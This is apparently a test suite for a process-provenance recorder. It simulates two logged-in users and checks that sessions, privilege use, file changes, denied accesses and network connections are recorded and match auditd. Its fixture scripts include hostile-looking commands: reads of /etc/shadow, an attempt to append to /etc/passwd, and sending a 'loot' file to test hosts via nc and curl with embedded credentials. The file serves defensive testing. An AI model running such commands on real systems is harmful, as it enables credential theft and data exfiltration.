# SPDX-License-Identifier: GPL-2.0
"""Tests the everyday questions on a server with two people logged in, and auditd as a witness."""

import json
import os
import re
from collections import Counter, defaultdict

from journal import Journal, provcap, record
from machine import PACKAGES

# The numbers of these system calls on x86-64.
EXECS, OPENS = ("59", "322"), ("2", "85", "257", "437")
ALICE = """
    trap "touch /tmp/alice-is-done" EXIT; until [ -e /tmp/bob-is-in ]; do sleep 1; done
    sudo useradd -u 2003 mallory
    sudo su bob -c 'cd /var; id'
    sudo su mallory -c '/usr/bin/true mallory'; sudo usermod -l trudy mallory
    sudo su trudy -c '/usr/bin/true trudy'
    TERM=xterm tmux new-session -d 'sleep 1; sudo touch /etc/from-tmux'
    until [ -e /etc/from-tmux ]; do sleep 1; done
    echo loot >loot; busybox nc "$(getent ahostsv4 other.test | cut -c-9 | uniq)" 9 || true
    curl -s -m 30 -u alice:hunter2 telnet://shop.test:8080 <loot || true
"""
BOB = """
    touch /tmp/bob-is-in
    cat /etc/shadow || ls /root || cat /root/.profile || true
    sudo -n true || sh -c 'echo >>/etc/passwd' || true
    echo order >order; curl -s -m 30 telnet://other.test:8080 <order || true
    until [ -e /tmp/alice-is-done ]; do sleep 1; done
"""


def ask(journal, command, *question):
    output = provcap(command, journal.folder, *question, "--format", "json").stdout
    return [json.loads(line) for line in output.splitlines()]


def commands(records):
    return [" ".join(each["argv"]) for each in records]


def check_sessions(journal):
    sessions = {(each["user"], os.path.basename(each["program"])): each
                for each in ask(journal, "sessions")}
    assert set(sessions) == {("alice", "sshd"), ("bob", "sshd"), ("bob", "cron")}
    alice, bob, job = (sessions[key] for key in [
        ("alice", "sshd"), ("bob", "sshd"), ("bob", "cron")])
    assert (alice["uid"], alice["address"], alice["became_root"]) == (2001, "127.0.0.11", True)
    assert (bob["uid"], bob["address"], bob["became_root"]) == (2002, "127.0.0.12", False)
    assert {alice["tty"], bob["tty"]} == {"pts/0", "pts/1"}
    assert max(alice["start"], bob["start"]) < min(alice["end"], bob["end"])
    assert (job["commands"], job["became_root"]) == (2, False) and "address" not in job
    return str(alice["session"]), str(bob["session"])


def check_commands(journal, alice, bob):
    hers = ask(journal, "export", "--session", alice, "--type", "process.exec")
    his = commands(ask(journal, "export", "--session", bob, "--type", "process.exec"))
    assert {"useradd -u 2003 mallory", "touch /etc/from-tmux", "id"} <= set(commands(hers))
    assert "cat /etc/shadow" in his and not {"id", "touch /etc/from-tmux"} & set(his)
    assert {each["process"]["login"]["user"] for each in hers} == {"alice"}

    as_bob = journal.one("process.exec", argv=["id"])
    assert (as_bob["process"]["user"], as_bob["cwd"]) == ("bob", "/var")
    for name in "mallory", "trudy":
        process = journal.one("process.exec", argv=["/usr/bin/true", name])["process"]
        assert (process["uid"], process["user"]) == (2003, name)
    shell = journal.one("process.exec", argv=["sh", "-c", "echo >>/etc/passwd"])
    assert (shell["file"]["path"], shell["file"]["executed_as"]) == ("/usr/bin/dash", "/usr/bin/sh")
    assert shell["tty"].startswith("pts/") and shell["process"]["parent"]["exe"] == "/usr/bin/dash"

    as_root = commands(ask(journal, "export", "--user", "root", "--type", "process.exec",
                           "--since", "1h"))
    assert {"useradd -u 2003 mallory", "touch /etc/from-tmux"} <= set(as_root)
    assert not {"id", "cat /etc/shadow"} & set(as_root)
    assert re.search(r" uid=2002\(bob\) euid=0 login=2002\(bob\) session=\d+ comm=sudo ",
                     provcap("export", journal.folder, "--type", "process.exec").stdout)

    useradd = journal.one("process.exec", argv=["useradd", "-u", "2003", "mallory"])
    tree = ask(journal, "ps", str(useradd["process"]["pid"]))
    line = [os.path.basename(each["exe"]) for each in tree]
    assert line.index("sshd") < line.index("sudo") < line.index("useradd") and "curl" not in line


def check_changes_and_denials(journal, bob):
    changes = ask(journal, "export", "--path", "/etc/passwd", "--type", "changes")
    assert [(each["type"], each["process"]["comm"], each["process"]["login"]["user"])
            for each in changes if each["type"] != "file.utime"] == [
        ("file.rename", "useradd", "alice"), ("file.rename", "usermod", "alice")]
    denied = ask(journal, "export", "--type", "access.denied", "--login", "bob", "--session", bob)
    assert {"/etc/shadow", "/root", "/root/.profile", "/etc/passwd"} <= {
        each.get("file", {}).get("path") for each in denied}


def check_network(journal):
    for name, user in ("shop.test", "alice"), ("other.test", "bob"):
        talks = ask(journal, "export", "--domain", name, "--type", "socket.connect")
        assert [each["process"]["login"]["user"] for each in talks] == [user]
    talks = ask(journal, "export", "--address", "10.88.0.0/16", "--type", "socket.connect")
    assert sorted(each["process"]["user"] for each in talks) == ["alice", "bob"]
    assert journal.one("socket.fail", socket_remote="10.88.0.1:9")["process"]["user"] == "alice"

    loot = journal.forward("/home/alice/loot")
    assert "/data/loot" in loot and "/data/order" not in loot
    inside = journal.one("file.create", file="/data/loot")
    assert inside["container"]["name"] == "shop" and inside["process"]["uid"] == 2001
    assert "user" not in inside["process"]
    question = ["trace", journal.folder, "--backward", "container:shop:/data/loot"]
    assert "-u alice:[redacted] telnet" in provcap(*question).stdout
    assert "hunter2" in provcap(*question, "--reveal").stdout


def audit_events(journal):
    """Returns the fields of each system call that auditd saw, with its first path."""
    events = defaultdict(dict)
    for kind, serial, rest in re.findall(r"^type=(SYSCALL|CWD|PATH) msg=audit\((.*?)\): (.*)",
                                         journal.job.read("audit.log"), re.M):
        for key, value in re.findall(r'(\w+)=("[^"]*"|\S+)', rest):
            if key in ("cwd", "name") and re.fullmatch("[0-9A-F]+", value):
                value = bytes.fromhex(value).decode()
            events[serial].setdefault(key, value.strip('"'))
    return [event for event in events.values() if "syscall" in event]


def who(each):
    login = each["process"].get("login", {})
    return tuple(map(str, (each["process"]["pid"], login.get("uid", 2 ** 32 - 1),
                           login.get("session", 2 ** 32 - 1), each["process"]["parent"]["pid"])))


def check_witness(journal, report):
    events = audit_events(journal)
    calls = [((e["pid"], e["auid"], e["ses"], e["ppid"]), e) for e in events]
    execs = Counter((*process, e["cwd"], e["tty"]) for process, e in calls
                    if e["syscall"] in EXECS and e["success"] == "yes")
    marks = [journal.one("process.exec", argv=["/usr/bin/true", mark])["seq"]
             for mark in ("begin", "end")]
    ours = {(*who(r), r["cwd"], r.get("tty", "(none)").replace("/", "")): r["seq"]
            for r in journal.find("process.exec")}
    assert len(execs) > 40 and set(execs) <= set(ours)
    assert {key for key, seq in ours.items() if marks[0] <= seq <= marks[1]} <= set(execs)

    refused = Counter((*process, os.path.realpath(os.path.join(e["cwd"], e["name"])))
                      for process, e in calls if e["syscall"] in OPENS and e["exit"] == "-13")
    denied = Counter()
    for each in journal.find("access.denied", operation="open"):
        denied[(*who(each), each["file"]["path"])] += each["count"]
    assert len(refused) >= 4 and denied == refused
    report(f"auditd agrees on {execs.total()} execs and {refused.total()} denied opens")


def test_server_with_two_people(own_guest, report):
    guest = own_guest(cpus=1)
    journal = record(guest, """
        start_container; start_auditd; /usr/bin/true begin; start_cron
        log_in alice 127.0.0.11 & first=$!
        log_in bob 127.0.0.12; wait $first
        /usr/bin/true end; stop_auditd
    """, before=f"PACKAGES={PACKAGES}; . /usr/local/bin/login-server\n" + "".join(
        f"cat >{name} <<'END'\n{script}\nEND\n" for name, script in [
            ("alice", ALICE), ("bob", BOB)]) + """
        add_programs; add_people; start_sshd; start_dnsmasq
    """, seconds=400, expected_log="overlayfs: |kmem.limit_in_bytes|memfd_create|audit|bridge")
    alice, bob = check_sessions(journal)
    check_commands(journal, alice, bob)
    check_changes_and_denials(journal, bob)
    check_network(journal)
    check_witness(journal, report)


def test_session_that_began_before_recording_and_units(guest):
    journal = record(guest, "echo >go; wait $leader; in_cgroup /system.slice/web.service/x id",
                     before="""
        mkfifo go
        python3 -IS -c 'if True:
            import os, socket
            server = socket.create_server(("127.0.0.1", 7310))
            client = socket.create_connection(("127.0.0.1", 7310), source_address=("127.0.0.9", 0))
            kept = server.accept()[0]
            open("/proc/self/loginuid", "w").write("65534")
            open("in", "w")
            os.system("read line <go; /usr/bin/true later")' & leader=$!
        await test -e in
    """)
    login = journal.one("process.exec", argv=["/usr/bin/true", "later"])["process"]["login"]
    assert login["user"] == "nobody" and login["from"].startswith("127.0.0.9:")
    session, = ask(journal, "sessions")
    assert (session["session"], session["address"]) == (login["session"], "127.0.0.9")
    assert "start" not in session and session["first_seen"] < session["end"]
    assert journal.one("process.exec", argv=["id"])["process"]["unit"] == "web.service"
    assert "/usr/bin/true" in journal.forward(f"session:{session['session']}")


def test_secrets_are_never_stored_with_redact_and_the_services_journal_is_the_default(guest):
    journal = Journal(guest.run("""
        load; provcap record -q --redact -o /var/lib/provcap -- sh -c 'cp /bin/true "$0"; "$0" $1
            ' ./tool --token=hunter2
        provcap export --type process.exec --process tool >export; grep -q 'token=.redacted' export
        hash=$(sha256sum tool | cut -c-64); provcap ps tool | grep -q '[*] .*/tool'
        provcap trace --backward sha256:$hash | grep -q 'written by /usr/bin/cp'
        mv /var/lib/provcap "$OUT/journal"
    """))
    assert journal.one("process.exec", argv=["./tool", "--token=[redacted]"])
    assert "hunter2" not in json.dumps(journal.records)
